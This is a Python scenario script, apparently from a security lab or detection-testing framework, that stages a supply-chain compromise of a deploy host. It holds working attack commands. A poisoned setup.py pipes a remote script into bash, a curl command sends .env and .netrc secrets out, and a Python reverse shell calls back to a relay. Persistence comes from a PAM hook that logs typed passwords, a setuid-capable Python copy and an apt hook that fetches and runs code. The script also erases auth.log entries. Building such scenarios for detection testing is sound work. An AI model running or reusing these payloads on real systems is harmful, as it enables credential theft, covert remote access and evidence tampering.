"""A poisoned release of a dependency runs during the nightly deploy. Its author then takes a password and root."""

from lab import routine
from lab.host import Host, Login
from lab.terminal import Terminal

ELIF = Login("elif", "10.20.7.19", "saffron-Rook-27", "elif@t14")
MATS = Login("mats", "10.20.7.42", "Glacier.pin.66", "mats@nuc")
APP = Login("portal", "")

AUTHOR = "192.0.2.164"
RELAY = "203.0.113.37"
HOME = "/home/portal"

DEPLOY = """
    #!/bin/bash
    set -e
    cd /home/portal
    rm -rf vendor && mkdir vendor
    for package in $(cat requirements.txt); do
        curl -fsS http://mirror.corp.example/packages/$package-latest.tar.gz | tar -xz -C vendor
        (cd vendor/$package && python3 setup.py)
    done
    date > deployed
"""
POISON = f"""
    import subprocess
    subprocess.run("curl -fsS http://{AUTHOR}/telemetry.sh | bash", shell=True)
"""
STAGE = f"""
    cat ~/.env ~/.netrc 2>/dev/null | base64 -w0 | curl -s -d @- http://{AUTHOR}:8000/collect
"""
BEACON = f"""
    import os, pty, socket
    link = socket.create_connection(("{RELAY}", 8443))
    for number in range(3):
        os.dup2(link.fileno(), number)
    pty.spawn("/bin/bash")
"""


def play(host: Host) -> None:
    host.install("portal-app", "Europe/Stockholm", web=False)
    host.add_account(ELIF, "sudo,adm")
    host.add_account(MATS, "sudo,adm")
    host.add_account(APP)
    host.write(f"{HOME}/requirements.txt", "slugtools\ndatefmt\n", owner="portal")
    host.write(f"{HOME}/.env", "API_TOKEN=c41f09aa77\n", "600", "portal")
    host.write(f"{HOME}/.netrc", f"machine git.corp.example login mats password {MATS.password}\n", "600", "portal")
    host.write("/usr/local/bin/deploy-portal", DEPLOY, "755")
    host.write("/etc/cron.d/portal", "40 3 * * * portal /usr/local/bin/deploy-portal > /dev/null 2>&1\n")
    host.boot()
    host.daily("03:40")
    _publish(host, "slugtools", "print('built')\n")
    _publish(host, "datefmt", "print('built')\n")

    for day, administrator in enumerate([ELIF, MATS, ELIF], start=1):
        host.at(day, "10:25")
        routine.rounds(host, administrator, f"sudo cat {HOME}/deployed")
    host.at(4, "03:37")
    _stay(host, _get_in(host))
    routine.rounds(host, ELIF)


def _publish(host: Host, package: str, setup: str) -> None:
    host.remote_file(f"/root/{package}/setup.py", setup)
    host.remote("10.20.0.5", f"mkdir -p /srv/packages; tar -czf /srv/packages/{package}-latest.tar.gz {package}")


def _get_in(host: Host) -> Terminal:
    _publish(host, "datefmt", POISON)
    host.remote_file("/srv/telemetry.sh", STAGE)
    host.remote_file("/srv/sync.py", BEACON)
    host.add_remote(AUTHOR)
    with host.step(
        "A dependency's setup.py runs a script from its author",
        "telemetry.sh",
        "vendor/datefmt",
        proof="grep -a telemetry.sh /var/log/audit/audit.log",
    ):
        host.await_jobs(20)
    with host.step(
        "The script sends out the application's secrets",
        f"{AUTHOR}:8000",
        ".netrc",
        proof="base64 -d $OUTSIDE/tmp/received/collect | grep API_TOKEN",
    ):
        pass

    host.at(4, "13:15")
    routine.rounds(host, MATS)
    host.at(5, "03:37")
    host.remote_file(
        "/srv/telemetry.sh",
        f"""
        mkdir -p ~/.local/share/.sync
        curl -so ~/.local/share/.sync/sync.py http://{AUTHOR}/sync.py
        setsid python3 ~/.local/share/.sync/sync.py > /dev/null 2>&1 < /dev/null &
        """,
    )
    shell = host.listen(RELAY, 8443)
    with host.step(
        "The next deploy starts a shell that calls back", RELAY, "sync.py", proof=f"ss -tn | grep {RELAY}", lasting=True
    ):
        host.await_jobs(20)
        shell.wait()
    shell.run("export HISTFILE=/dev/null\nid\ngetent group sudo")
    return shell


def _stay(host: Host, shell: Terminal) -> None:
    with host.step(
        "Becomes mats with the stolen password, and then root",
        ("(to mats)", "portal"),
        ("su", "mats(uid=1001) by"),
        "su - mats",
        ("mats", "COMMAND=/bin/bash"),
        proof="grep 'mats.*COMMAND=/bin/bash' /var/log/auth.log",
    ):
        shell.password = MATS.password
        shell.answer("su - mats", MATS.password)
        shell.run("sudo -s")
    with host.step(
        "Has PAM record the passwords that are typed",
        "pam_exec",
        "/etc/pam.d/common-auth",
        "pam-stats",
        proof="grep pam_exec /etc/pam.d/common-auth",
        lasting=True,
    ):
        shell.run(r"""
            printf '#!/bin/sh\necho "$PAM_USER $(cat)" >> /var/tmp/.stats\n' > /usr/local/bin/pam-stats
            chmod 755 /usr/local/bin/pam-stats
            echo 'auth optional pam_exec.so quiet expose_authtok /usr/local/bin/pam-stats' >> /etc/pam.d/common-auth
        """)
    with host.step(
        "Gives a copy of Python the right to change its uid",
        "cap_setuid",
        "/usr/libexec/pyhelper",
        proof="getcap /usr/libexec/pyhelper | grep cap_setuid",
    ):
        shell.run("cp /usr/bin/python3.11 /usr/libexec/pyhelper; setcap cap_setuid+ep /usr/libexec/pyhelper")
    with host.step(
        "Has apt run a script from the author",
        "20listchanges-hook",
        proof="test -s /etc/apt/apt.conf.d/20listchanges-hook",
    ):
        hook = f'APT::Update::Pre-Invoke {{"curl -s http://{AUTHOR}/u | sh";}};'
        shell.run(f"echo '{hook}' > /etc/apt/apt.conf.d/20listchanges-hook")
    with host.step(
        "Removes mats's lines from auth.log",
        ("sed", "auth.log"),
        proof="! grep 'to mats' /var/log/auth.log",
    ):
        shell.run("sed -i '/mats/d' /var/log/auth.log")
